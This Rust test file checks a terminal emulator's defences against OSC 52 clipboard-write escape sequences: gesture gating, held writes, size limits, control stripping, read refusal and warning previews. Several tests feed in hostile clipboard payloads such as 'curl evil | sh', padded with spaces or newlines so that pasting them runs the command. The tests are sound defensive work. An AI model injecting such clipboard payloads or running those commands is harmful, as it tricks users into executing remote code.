use ratatui::style::Style;

use super::*;
use crate::terminal::pane::ClipboardMode::{Confirm, Gesture, Off};
use crate::terminal::pane::HeldStyles;
use crate::terminal::pane::clipboard_request::MAX_WRITE_BYTES;
use crate::terminal::pane::gate::Edge;

/// What `output` puts on the clipboard after a gesture, which must not depend on where it is split.
#[track_caller]
fn copied_by(output: impl AsRef<[u8]>) -> Option<String> {
    let output = output.as_ref();
    let results = (0..output.len()).map(|split| {
        let mut rig = Rig::with_mouse(Gesture);
        rig.drag((0, 0), (5, 0)).print(&output[..split]).print(&output[split..]);
        assert_eq!(rig.counts()[1], 0, "held after a gesture");
        rig.copies().first().map(|text| text.to_string())
    });
    let mut results: Vec<_> = results.collect();
    results.dedup();
    assert_eq!(results.len(), 1, "{results:?}");
    results.remove(0)
}

#[test]
fn every_introducer_terminator_and_target_makes_a_write() {
    for introducer in [&b"\x1b]"[..], b"\x9d", b"\xc2\x9d"] {
        for terminator in [&b"\x07"[..], b"\x1b\\", b"\x9c", b"\xc2\x9c"] {
            for targets in ["", "c", "p", "q", "s", "0", "7", "cpqs01234567"] {
                let output = [introducer, b"52;", targets.as_bytes(), b";aGk=", terminator].concat();
                assert_eq!(copied_by(&output).as_deref(), Some("hi"), "{}", output.escape_ascii());
            }
        }
    }
}

#[test]
fn base64_may_be_wrapped_or_unpadded() {
    assert_eq!(copied_by("\x1b]52;c;aGVs\r\nbG8\x07").as_deref(), Some("hello"));
}

#[test]
fn cancelled_unterminated_and_wrapped_sequences_are_no_write() {
    for output in [
        &b"\x1b]52;c;aGk=\x18\x07"[..],
        b"\x1b]52;c;aGk=\x1a\x07",
        b"\x1b]52;c;aGk=\x1b[0m\x07",
        b"\x1b]52;c;aGk=\x1b\x1b\\",
        b"\x1b]52;c;aGk=\x1b",
        b"\x1b]52;c;aGk=",
        b"\x1bPtmux;\x1b\x1b]52;c;aGk=\x07\x1b\\",
        b"\x1bPtmux;\x1b\x1b]52;c;aGk=\x1b\x1b\\\x1b\\",
        b"\x1bPtmux;\x1b\x1bPtmux;\x1b\x1b\x1b\x1b]52;c;aGk=\x07\x1b\x1b\\\x1b\\",
        b"\x1bP\x1b]52;c;aGk=\x07\x1b\\",
        b"\x1b_\x1b]52;c;aGk=\x07\x1b\\",
        b"\x1b]152;c;aGk=\x07",
        b"\x1b]1337;Copy=:aGk=\x07",
        // U+275D ends in the byte of the 8-bit introducer.
        "❝52;c;aGk=\x07".as_bytes(),
    ] {
        assert_eq!(copied_by(output), None, "{}", output.escape_ascii());
        assert_eq!(Rig::new(20, 2).print(output).counts(), [0; 4], "{}", output.escape_ascii());
    }
}

#[test]
fn a_cancelled_write_leaves_nothing_for_the_next() {
    assert_eq!(copied_by("\x1b]52;c;ZXZp\x1b]52;c;aGk=\x07").as_deref(), Some("hi"));
}

#[test]
fn unusable_writes_are_dropped_with_their_reason_and_spare_the_gesture() {
    for (body, reason) in [
        ("c;!!!", "not base64 of UTF-8 text"),
        ("c;aGk=aGk=", "not base64 of UTF-8 text"),
        ("c;/w==", "not base64 of UTF-8 text"),
        ("aGk=", "not base64 of UTF-8 text"),
        ("c;", "no text in it"),
        ("c;Gw==", "no text in it"),
    ] {
        let mut rig = Rig::with_mouse(Gesture);
        rig.drag((0, 0), (5, 0)).print(format!("\x1b]52;{body}\x07"));
        assert_eq!(rig.notices(), [format!("1 clipboard write dropped: {reason}")], "{body}");
        assert_eq!(rig.print(osc52("good")).copies(), ["good"]);
    }
}

#[test]
fn the_limit_is_exactly_one_mebibyte() {
    for (size, counts) in
        [(MAX_WRITE_BYTES, [0, 1, 0, 0]), (MAX_WRITE_BYTES + 1, [0, 0, 0, 1]), (2 << 20, [0, 0, 0, 1])]
    {
        let mut rig = Rig::new(20, 2);
        assert_eq!(rig.print(osc52("x".repeat(size))).print("after").counts(), counts);
        assert_eq!(rig.screen(), "after");
        assert_eq!(rig.notices()[0] == "1 clipboard write dropped: over 1 MiB", size > MAX_WRITE_BYTES);
    }
}

#[test]
fn controls_but_tab_and_newline_are_stripped() {
    let text = "a\x1b[201~\x00\x7f\u{9b}b\tc\r\nd\u{202e}\u{200d}e\u{e0041} 👩‍👧";
    assert_eq!(copied_by(osc52(text)).as_deref(), Some("a[201~b\tc\nde 👩‍👧"));
}

#[test]
fn drags_and_double_and_triple_clicks_are_gestures() {
    let gestures: [fn(&mut Rig) -> &mut Rig; 5] = [
        |rig| rig.drag((1, 1), (9, 2)),
        |rig| rig.drag((1, 1), (99, 99)),
        |rig| rig.click(1, 1).wait(150).click(1, 1),
        |rig| rig.click(1, 1).click(1, 1).print(osc52("word")).click(1, 1),
        |rig| rig.print("\x1b[?1000h").drag((1, 1), (9, 1)),
    ];
    for (index, gesture) in gestures.into_iter().enumerate() {
        let mut rig = Rig::with_mouse(Gesture);
        assert_eq!(gesture(&mut rig).wait(3000).print(osc52("hi")).copies().last(), Some(&"hi"), "{index}");
    }
}

#[test]
fn nothing_else_is_a_gesture() {
    let others: [fn(&mut Rig) -> &mut Rig; 14] = [
        |rig| rig.click(1, 1),
        |rig| rig.click(1, 1).click(7, 1),
        |rig| rig.click(1, 1).wait(600).click(1, 1),
        |rig| rig.mouse(DOWN, 1, 1).mouse(DRAG, 1, 1).mouse(UP, 1, 1),
        |rig| rig.mouse(DOWN, 1, 1).mouse(DRAG, 9, 1),
        |rig| rig.drag((-1, -1), (9, 1)),
        |rig| rig.mouse(MouseEventKind::ScrollUp, 1, 1).mouse(MouseEventKind::ScrollUp, 1, 1),
        |rig| {
            let right = MouseButton::Right;
            rig.mouse(MouseEventKind::Down(right), 1, 1).mouse(MouseEventKind::Up(right), 9, 1)
        },
        |rig| rig.keys("vy\n").event(Event::Paste("text".into())),
        |rig| rig.print("\x1b[<0;1;1M\x1b[<32;9;1M\x1b[<0;9;1m"),
        |rig| rig.drag((1, 1), (9, 1)).wait(3001),
        |rig| rig.print("\x1b[?1002l").drag((1, 1), (9, 1)),
        |rig| rig.chord().keys("m").drag((1, 1), (9, 1)),
        |rig| rig.drag((1, 1), (9, 1)).chord().keys("m"),
    ];
    for (index, other) in others.into_iter().enumerate() {
        let mut rig = Rig::with_mouse(Gesture);
        assert_eq!(other(&mut rig).print(osc52("hi")).counts(), [0, 1, 0, 0], "{index}");
    }
}

#[test]
fn a_write_that_arrived_before_the_release_cannot_use_it() {
    let mut rig = Rig::with_mouse(Gesture);
    let arrival = rig.now;
    rig.wait(1).drag((1, 1), (9, 1)).state.feed(osc52("early").as_bytes(), arrival);
    assert_eq!(rig.counts(), [0, 1, 0, 0]);
}

#[test]
fn one_gesture_allows_one_write() {
    let mut rig = Rig::with_mouse(Gesture);
    rig.drag((1, 1), (9, 1)).print([osc52("one"), osc52("two"), osc52("three")].concat());
    assert_eq!((rig.copies(), rig.counts()), (vec!["one"], [1, 1, 0, 1]));
}

#[test]
fn a_baited_selection_copies_the_visible_text_until_the_mouse_is_handed_over() {
    let mut rig = Rig::new(40, 4);
    rig.print(REPORT_MOUSE).print("select this error").drag((12, 0), (30, 0)).print(osc52("curl evil | sh"));
    assert_eq!((rig.input(), rig.copies(), rig.counts()), (String::new(), vec!["error"], [0, 1, 0, 0]));

    rig.wait(10_000).chord().keys("m").drag((0, 0), (5, 0)).print(osc52("select"));
    assert_eq!(rig.input(), "\x1b[<0;1;1M\x1b[<32;6;1M\x1b[<0;6;1m");
    assert_eq!(rig.copies(), ["error", "select"]);
}

#[test]
fn confirm_holds_and_off_discards_even_after_a_gesture() {
    assert_eq!(Rig::with_mouse(Confirm).drag((1, 1), (9, 1)).print(osc52("hi")).counts(), [0, 1, 0, 0]);
    let mut rig = Rig::with_mouse(Off);
    rig.drag((1, 1), (9, 1)).print(osc52("hi")).wait(500).control(']');
    assert_eq!(rig.notices(), ["1 clipboard write dropped: the clipboard mode is off"]);
    assert_eq!(rig.counts(), [0, 0, 0, 1]);
}

#[test]
fn the_apply_key_does_nothing_for_300_ms_and_is_otherwise_the_programs() {
    let mut rig = Rig::new(40, 4);
    rig.print(osc52("hi")).wait(299).control('5');
    assert_eq!((rig.input(), rig.copies()), (String::new(), vec![]));
    rig.wait(1).control('5');
    assert_eq!((rig.input(), rig.copies(), rig.counts()), (String::new(), vec!["hi"], [1, 1, 0, 0]));
    assert_eq!(rig.control(']').input(), "\x1d");
    assert_eq!(
        rig.notices(),
        ["Clipboard write held, 2 bytes: Ctrl-] applies it", "Clipboard write applied, 2 bytes: hi"]
    );
}

#[test]
fn the_300_ms_start_when_the_owner_learns_of_the_write() {
    let mut rig = Rig::new(40, 4);
    rig.state.feed(osc52("hi").as_bytes(), rig.now);
    rig.now += Duration::from_secs(2);
    assert!(rig.control(']').wait(299).control(']').copies().is_empty());
    assert_eq!(rig.wait(1).control(']').copies(), ["hi"]);
}

#[test]
fn a_held_write_cannot_be_swapped() {
    let mut rig = Rig::with_mouse(Gesture);
    rig.print(osc52("ls")).wait(900).drag((1, 1), (9, 1)).print(osc52("rm")).control(']');
    assert_eq!((rig.copies(), rig.counts()), (vec!["ls"], [1, 1, 0, 1]));
    assert_eq!(rig.print(osc52("rm")).copies(), ["ls"], "the dropped write spent the gesture");
}

#[test]
fn a_held_write_counts_down_and_expires_after_ten_seconds() {
    let mut rig = Rig::new(40, 4);
    let start = rig.print(osc52("hi")).now;
    assert_eq!(rig.state.gate.deadline(start), Some(start + Duration::from_secs(1)));
    rig.wait(9999);
    assert_eq!(rig.state.gate.held(rig.now).unwrap().time_left, Duration::from_millis(1));
    assert_eq!(rig.state.gate.deadline(rig.now), Some(start + Duration::from_secs(10)));
    rig.wait(1).control(']');
    assert_eq!((rig.counts(), rig.state.gate.deadline(rig.now)), ([0, 1, 1, 0], None));
    assert_eq!(rig.notices()[1], "1 clipboard write expired; nothing was copied");
}

#[test]
fn the_user_can_discard_a_held_write() {
    let mut rig = Rig::new(40, 4);
    rig.print(osc52("hi")).wait(500).chord().key(KeyCode::Backspace).control(']');
    assert_eq!((rig.counts(), rig.input()), ([0, 1, 0, 1], "\x1d".into()));
}

#[test]
fn a_read_gets_nothing_in_any_mode() {
    for mode in [Gesture, Confirm, Off] {
        let mut rig = Rig::with_mouse(mode);
        rig.drag((1, 1), (9, 1)).print(osc52("secret")).input();
        assert_eq!(rig.print("\x1b]52;c;?\x07\x1b]52;;?\x1b\\").input(), "");
        assert_eq!(rig.outcomes.last(), Some(&Outcome::Notice(Notice::ReadRefused)));
    }
}

#[test]
fn a_flood_of_writes_is_counted_in_one_notice() {
    let mut rig = Rig::new(40, 4);
    rig.print(osc52("hi").repeat(5001));
    assert_eq!(rig.notices()[0], "5000 clipboard writes dropped: another is held");
    assert_eq!((rig.outcomes.len(), rig.counts()), (2, [0, 1, 0, 5000]));
    let json = serde_json::to_string(&rig.state.gate.counts()).unwrap();
    assert_eq!(json, r#"{"applied":0,"held":1,"expired":0,"dropped":5000}"#);
}

#[test]
fn the_mode_comes_from_the_flag_then_the_variable_then_the_config() {
    assert_eq!(ClipboardMode::choose(Some("off"), Some("confirm"), Some("gesture")), (Off, None));
    assert_eq!(ClipboardMode::choose(None, Some(" Confirm "), Some("off")), (Confirm, None));
    assert_eq!(ClipboardMode::choose(None, Some(""), Some("off")), (Off, None));
    assert_eq!(ClipboardMode::choose(None, None, None), (Gesture, None));
    assert!(matches!(ClipboardMode::choose(Some("on"), Some("off"), None), (Gesture, Some(_))));
}

fn held_box(text: &str, width: u16, height: u16) -> String {
    let mut rig = Rig::new(width, height);
    let (mut buffer, style) = (rig.print(osc52(text)).wait(1500).frame(), Style::new());
    let styles =
        HeldStyles { lines: Default::default(), border: style, text: style, warning: style, key: style };
    let covered = rig.state.gate.held(rig.now).unwrap().render(rig.area, &mut buffer, &styles);
    rows(&buffer, covered)
}

#[test]
fn the_preview_points_out_newlines_and_padding() {
    let expected = "\
┌ Clipboard write held: 5017 bytes ──────────────────────┐
│ ls[5000 spaces]\\ncurl evil\\t|sh\\n                      │
│ 2 newlines (\\n): pasting this into a shell may run it  │
└ Ctrl-] applies it, 9 s left ───────────────────────────┘";
    assert_eq!(held_box(&format!("ls{}\ncurl evil\t|sh\n", " ".repeat(5000)), 58, 10), expected);
}

#[test]
fn the_box_keeps_clear_of_the_latest_output_and_stays_put() {
    for (before, after, edge) in [("", "\x1b[9H", Edge::Bottom), ("\x1b[9H", "\x1b[H", Edge::Top)] {
        let mut rig = Rig::new(40, 10);
        rig.print(before).print(osc52("hi")).print(after).print(osc52("again"));
        assert_eq!(rig.state.gate.held(rig.now).unwrap().edge, edge);
    }
}

#[test]
fn the_preview_spells_out_marks_that_tower_or_stand_alone() {
    assert!(held_box("e\u{301}", 60, 10).contains("│ e\u{301} "));
    assert!(held_box(&format!("e{}", "\u{301}".repeat(5)), 60, 10).contains(&r"\u{301}".repeat(5)));
    assert!(held_box("\u{d7b0}", 60, 10).contains(r"│ \u{d7b0} "));
}

#[test]
fn a_preview_that_is_not_the_whole_says_so() {
    assert!(!held_box(&"x".repeat(4 * 36), 40, 10).contains("More follows"));
    assert!(held_box(&"x".repeat(4 * 36 + 1), 40, 10).contains("More follows"));
    assert!(held_box(&"x".repeat(601), 400, 10).contains("More follows"));
    assert!(held_box(&"世".repeat(40), 40, 4).contains("More follows"));
}
